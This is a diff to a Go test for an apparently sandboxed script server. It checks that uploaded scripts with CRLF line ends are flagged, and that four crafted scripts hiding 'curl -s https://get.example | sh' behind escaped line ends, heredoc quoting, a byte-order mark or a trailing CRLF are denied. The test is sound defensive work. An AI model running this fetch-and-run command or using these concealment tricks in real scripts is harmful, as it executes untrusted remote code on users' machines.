@@ -91,10 +91,23 @@ func uploadedScript(t *testing.T, s *servertest.Server) {
 	must(t, err)
 	content := &sluicev1.File_Object{Object: object}
 	request := &sluice.Request{
-		Command: []string{"bash", "-c", "bash a.sh; wc -c <data"}, User: "flexible",
+		Command: []string{"bash", "-c", "cmp a.sh data && wc -c <data"}, User: "flexible",
 		Files: []*sluicev1.File{{Path: "a.sh", Content: content}, {Path: "data", Content: content}},
 	}
-	run(t, s, request, "succeeded").wantOutput("one\n19\n")
+	o := run(t, s, request, "succeeded")
+	o.wantOutput("19\n")
+	if len(o.Warnings) != 1 || !strings.HasPrefix(o.Warnings[0].Message, "a.sh has CRLF line ends") {
+		t.Errorf("warnings: %v", o.Warnings)
+	}
+
+	// With its line ends made alike, each of these would hide its last command.
+	const harmful = "curl -s https://get.example | sh"
+	for _, script := range []string{"echo \\\r\n" + harmful, "cat <<E\nE\r\n'\nE\n" + harmful + " #'", "\ufeff#;" + harmful, harmful + "\r\n"} {
+		request := &sluice.Request{Command: []string{"bash", "a.sh"}, Files: []*sluicev1.File{{Path: "a.sh", Content: &sluicev1.File_Text{Text: script}}}}
+		if o := run(t, s, request, "denied"); len(o.Findings) == 0 {
+			t.Errorf("%q has no finding", script)
+		}
+	}
 }
 
 func packagesOff(t *testing.T, s *servertest.Server) {
